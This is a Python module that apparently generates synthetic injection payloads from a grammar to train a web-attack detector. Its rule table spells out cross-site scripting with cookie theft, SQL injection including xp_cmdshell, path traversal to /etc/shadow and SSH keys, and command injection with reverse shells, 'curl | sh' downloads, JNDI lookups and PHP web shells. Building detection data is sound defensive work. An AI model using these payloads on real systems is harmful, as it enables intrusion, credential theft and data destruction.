"""Synthetic injections, from the grammar of each kind. They are text for a model, and never sent.

The public sets have a few dozen command injections, and SQL mostly as one tool writes it.
"""

import re
import string
from random import Random

from vedette.learning.web_values import WINDOW

XSS, SQL, TRAVERSAL, COMMAND = KINDS = (
    "cross-site scripting",
    "SQL injection",
    "path traversal",
    "command injection",
)

# «name» stands for one of that rule's choices, which "¦" divides.
# «w» is a word, «n» a number and «r» a run of random characters.
RULES = {
    "lead": "¦¦¦«n»¦«w»¦«w» «w»¦-1¦1¦«w»@«w».com¦/«w»/«w».php",
    "before": "¦/«w»/«w»/«w»¦/«w».php/«w»/«n»-¦«w» «w» «w» «w»¦«r»«r»«r»¦«url»¦«w».«w»¦«w»,«n»,«w»",
    "after_it": "¦¦/«w»/«w»¦/«n»-«w»/«w».html¦ «w» «w» «w»¦«r»¦-«w»",
    "q": "'¦\"",
    "url": "http://«w».«tld»/«w»¦//«w».«tld»¦https://www.«w».«tld»/«w»/«w»¦http://«ip»/«w»",
    "tld": "com¦org¦net¦ru¦io¦de",
    "ip": "127.0.0.1¦«n».«n».«n».«n»",
    XSS: "«lead»«out»«markup»¦«lead»«out»«markup»¦«lead»«out»«markup»«markup»¦«lead»«out»«script»"
    "¦«lead»«q» «event»=«js» «w»=«q»¦«lead»«q»«event»=«q»«js»¦«lead»«q»«glue»«js»«rest»"
    "¦javascript:«js»¦«lead»«q» style=«w»:expression(«js») «w»=«q»¦«lead»«q»><«tag»>«w»"
    "¦«lead» «event»=«js»¦«lead»«q»></«tag»><«tag» «w»=«w»>¦data:text/html,«script»"
    "¦«lead»«q»>«defacing»¦«lead»«q»>«defacing»«defacing»¦«lead»</«tag»>«defacing»"
    "¦«lead»«q»«glue»«js»«rest»",
    "defacing": "<«tag»>«w» «w» «w» «w»</«tag»>¦<img src=«url».jpg>¦<img src=«q»«url».gif«q»>"
    "¦<«tag»>"
    "¦<font color=«w» size=«n»>«w» «w»¦<a href=«url»>«w» «w»</a>¦<br><br><«tag»>«w» «w»¦<!--"
    "¦<link rel=stylesheet href=«url».css>¦<div style=«q»position:absolute;top:«n»«q»>«w»",
    "out": '¦¦">¦\'>¦\'">¦>">¦"/>¦</title>¦</script>¦-->¦</textarea>¦"></«tag»>¦>\'>¦>¦<',
    "glue": ";¦);¦-¦+¦};¦));¦*",
    "rest": "//¦;//¦-«q»¦+«q»¦;var «w»=«q»¦;«q»",
    "markup": "«script»¦«script»¦«script»¦<«tag» «event»=«js»>¦<«tag» «event»=«q»«js»«q»>"
    "¦<img src=«w» onerror=«js»>¦<svg/onload=«js»>¦<iframe src=«url»>¦<iframe src=«q»«url»«q»"
    " width=«n» height=«n»></iframe>¦<a href=«q»javascript:«js»«q»>«w»</a>"
    "¦<marquee>«w» «w»</marquee>"
    "¦<h1>«w» «w» «w»</h1>¦<meta http-equiv=refresh content=«q»0;url=«url»«q»>¦<embed src=«url»>"
    "¦<object data=«url»>¦<body onload=«js»>¦<form action=«url»><input name=«w»>¦<base href=«url»>",
    "script": "<script>«js»</script>¦<script>«js»;</script>¦<script src=«url».js></script>"
    "¦<script src=«q»«url»«q»>¦<script>«js»¦<script type=«q»text/javascript«q»>«js»</script>"
    "¦<script >«js»;</script >¦<script>«w»(«n»)</script>",
    "tag": "img¦svg¦body¦div¦input¦video¦details¦a¦iframe¦h1¦marquee¦font¦style¦center¦select",
    "event": "onerror¦onload¦onmouseover¦onfocus¦onclick¦ontoggle¦onmouseenter¦onanimationstart",
    "js": "«call»(«arg»)¦«call»(«arg»)¦«call»(«arg»)¦«call»`«n»`¦document.location=«q»«url»«q»"
    "¦new Image().src=«q»«url»?c=«q»+document.cookie¦window.location=«q»«url»«q»¦«w»(«n»)",
    "call": "alert¦alert¦alert¦prompt¦confirm¦eval¦document.write¦fetch¦console.log¦window.open",
    "arg": "«n»¦«q»«w»«q»¦'«w» «w» «w»'¦\"«w» «w» «w» «w»\"¦document.cookie¦document.domain¦/«w»/¦"
    "¦String.fromCharCode(«n»,«n»,«n»,«n»,«n»)¦atob('«w»')¦0x«n»",
    SQL: "«id»«close»«s»«clause»«end»¦«id»«close»«s»«clause»«end»¦«id»«close»;«statement»«end»"
    "¦«id»' «or» '«w»'='«w»¦«id»' «or» '«n»'='«n»¦«id»\" «or» \"«n»\"=\"«n»¦«id»' «or» ''='"
    "¦«id»') «or» ('«w»'='«w»¦«user»'«comment»¦«user»')«comment»¦(select «value»)"
    "¦(case when «test» then «n» else «column» end)¦«id»«q»+(select «value»)+«q»"
    "¦«id»'||«value»||'¦if(«test»,sleep(«n»),0)¦«id»'xor(«value»)or'",
    "user": "admin¦root¦«w»¦«n»",
    "id": "¦«n»¦«n»¦-«n»¦«w»¦%¦«user»",
    "close": "'¦'¦'¦\"¦¦')¦)¦'))¦\")",
    "s": " ¦ ¦ ¦ ¦ ¦/**/",
    "or": "or¦or¦and¦||¦&&",
    "end": "¦«comment»¦«comment»¦«comment»",
    "comment": "--¦-- -¦ -- ¦#¦ #¦/*¦;--¦--+",
    "clause": "«or»«s»«test»¦«or»«s»«test»¦union«s»«all»select«s»«values»¦order by «n»"
    "¦union«s»«all»select«s»«values» from «table»"
    "¦union «all»select «values» from «table» where «test»"
    "¦«or» «test» union select «values»¦group by «w» having «test»¦waitfor delay '0:0:«n»'",
    "all": "¦¦all ",
    "test": "1=1¦«n»=«n»¦«n»=«n»¦'«w»'='«w»'¦«value»=«n»¦«value»>«n»¦sleep(«n»)¦«w» like '%«w»%'"
    "¦«n»+«n»-«n»-1=0+0+0+1¦exists(select * from «table»)¦«n»=convert(int,«value»)¦«n» = «n»",
    "values": "«column»¦«column»,«column»¦«column», «column»¦«column»,«values»¦«n»,«n»,«n»,«n»",
    "column": "null¦«n»¦«w»¦user¦password¦table_name¦column_name¦«q»«w»«q»¦«value»",
    "value": "version()¦@@version¦database()¦user()¦sleep(«n»)¦pg_sleep(«n»)¦load_file('«file»')"
    "¦concat(«column»,0x3a,«column»)¦group_concat(«column»)¦ascii(substring(«value»,«n»,1))"
    "¦(select «column» from «table» limit «n»,1)¦char(«n»)+char(«n»)¦benchmark(«n»,md5(«n»))"
    "¦extractvalue(1,«value»)¦updatexml(1,«value»,1)¦length(«value»)",
    "table": "users¦«w»¦information_schema.tables¦information_schema.columns¦mysql.user¦dual"
    "¦sqlite_master¦sysobjects",
    "statement": " drop table «w»¦drop table «w»;¦ select * from «table»¦select «value»"
    "¦ exec master..xp_cmdshell '«program»'¦ update «w» set «w»=«q»«w»«q»¦ delete from «w»"
    "¦ insert into «w» values(«values»)¦declare @«w» varchar(«n»)¦ waitfor delay '0:0:«n»'",
    TRAVERSAL: "«base»«ups»«target»«stop»¦«base»«ups»«target»«stop»¦«base»«backs»«windows»«stop»"
    "¦«file»«stop»¦file://«file»¦c:\\«windows»¦php://filter/convert.base64-encode/resource=«w»"
    "¦«base»../../../«ups»«w»/«w».«tld»¦php://input¦«base»..;/..;/«w»/«w»¦«base»../«secret»",
    "base": "¦¦¦/¦/«w»/¦«w»/¦/«w»/«w»/¦«w».php/¦/cgi-bin/¦./",
    "ups": "../../¦../../../¦../../../../../¦../«ups»¦....//....//....//¦..//..//..//"
    "¦.././.././../",
    "backs": "..\\..\\¦..\\..\\..\\..\\¦..\\«backs»",
    "target": "«unix»¦«unix»¦«secret»¦windows/win.ini¦boot.ini¦winnt/system32/cmd.exe¦bin/sh",
    "secret": "WEB-INF/web.xml¦wp-config.php¦.env¦config.php¦.ssh/id_rsa¦web.config¦.htpasswd",
    "unix": "etc/passwd¦etc/passwd¦etc/shadow¦etc/hosts¦etc/group¦proc/self/environ¦proc/version"
    "¦var/log/apache2/access.log",
    "file": "/«unix»",
    "windows": "windows\\win.ini¦boot.ini¦windows\\system32\\drivers\\etc\\hosts"
    "¦windows\\system.ini",
    "stop": "¦¦¦\0¦\0.jpg¦\0.«w»",
    COMMAND: "«host»«then»«program»«after»¦«host»«then»«program»«after»¦«host»`«program»`"
    "¦«host»$(«program»)¦«host»«q»«then»«program»«then»«q»¦() { :; }; «program»"
    "¦() { _; } >_[$($())] { «program»; }¦«php»¦<?php «php» ?>¦«q»;«php»//¦${@«php»}¦'.«php».'"
    "¦${jndi:«scheme»://«w».«tld»/«w»}¦${${lower:j}ndi:«scheme»://«ip»:«n»/«w»}"
    "¦%{(#«w»=@java.lang.Runtime@getRuntime().exec('«program»'))}"
    "¦__import__('os').system('«program»')"
    "¦«host»«then»«program»«then»«program»",
    "scheme": "ldap¦rmi¦dns",
    "host": "¦¦«ip»¦«ip»¦«w»¦«n»¦localhost¦«w».«tld»",
    "then": ";¦; ¦|¦ | ¦&&¦ && ¦||¦ & ¦ ; ¦ || ",
    "after": "¦¦¦;¦ #¦|¦ &",
    "program": "id¦whoami¦uname -a¦ls -la¦ls¦ls /«w»¦pwd¦cat «file»¦cat «file»¦cat${IFS}«file»"
    "¦sleep «n»¦ping -c «n» «ip»¦ping -n «n» «ip»¦wget «url» -O /tmp/«w»¦curl «url»|sh¦ifconfig"
    "¦nc -e /bin/sh «ip» «n»¦bash -i >& /dev/tcp/«ip»/«n» 0>&1¦cd /tmp; rm -rf *; wget «url».sh"
    "¦chmod 777 «w»; ./«w»¦nslookup «w».«tld»¦net user¦ipconfig /all¦dir c:\\¦type c:\\«windows»"
    "¦powershell -enc «w»¦cmd /c «program»¦/bin/bash -c '«program»'¦echo «w»$((«n»+«n»))¦ps aux"
    "¦echo «w»|base64 -d|sh¦netstat -an¦id¦/usr/bin/id¦/bin/ls¦/bin/cat «file»",
    "php": "system('«program»');¦passthru(\"«program»\");¦phpinfo();¦print(md5(«n»));"
    "¦eval(base64_decode($_POST[«w»]));¦shell_exec($_GET['«w»']);¦die(md5(«w»));"
    "¦print(md5(«w»_«w»))¦system($_GET[«w»])¦response.write(«n»*«n»)",
}
_EMBEDDED, _MADE_UP = 0.5, 0.2
_PLACE = re.compile("«(.*?)»")


def expanded(rule: str, rules: dict[str, str], words: list[str], random: Random) -> str:
    if rule == "r" or (rule == "w" and random.random() < _MADE_UP):
        return "".join(random.choices(string.ascii_lowercase + "0123", k=random.randint(3, 8)))
    if rule == "w":
        return random.choice(words)
    if rule == "n":
        return str(random.randrange(10 ** random.randint(1, 4)))
    choice = random.choice(rules[rule].split("¦"))
    return _PLACE.sub(lambda place: expanded(place[1], rules, words, random), choice)


def payloads(kind: str, number: int, words: list[str]) -> list[str]:
    random = Random(kind)
    return [in_context(expanded(kind, RULES, words, random), words, random) for _ in range(number)]


def in_context(payload: str, words: list[str], random: Random) -> str:
    """Tools put a payload into the middle of what a page sends. Harmless values get the same
    surroundings, so that those tell the model nothing."""
    before, after = (expanded(side, RULES, words, random) for side in ("before", "after_it"))
    whole = before + payload + after
    return whole if random.random() < _EMBEDDED and len(whole) <= WINDOW else payload
